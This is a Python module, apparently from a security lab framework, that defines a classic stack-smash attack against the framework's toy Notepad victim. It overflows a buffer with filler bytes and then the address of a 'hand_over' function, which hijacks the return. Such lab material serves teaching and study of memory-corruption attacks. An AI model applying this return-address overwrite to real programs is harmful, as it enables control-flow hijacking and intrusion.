"""A contiguous overflow: the classic stack smash. It destroys all that lies on its way."""

from rewritelab.attacks.model import Attack, Attacker, Goal
from rewritelab.attacks.survey import WORD, survey
from rewritelab.attacks.victims.notepad import NOTEPAD, Notepad


def _run(attacker: Attacker) -> None:
    layout = survey(attacker)
    destination = layout.address("hand_over")

    target = Notepad(attacker.connect())
    target.edit()
    target.write(0, b"A" * layout.return_slot + WORD.pack(destination))
    attacker.did(
        "overflow the draft",
        f"one write of {layout.return_slot} filler bytes, then {destination:#x} (hand_over)",
    )

    attacker.did("return", "`save` makes edit_note return")
    target.save()
    target.quit()


ATTACK = Attack(
    "stack-smash",
    "stack",
    "overflows a buffer up to the return address",
    NOTEPAD,
    Goal.HAND_OVER,
    _run,
    trials=1,
)
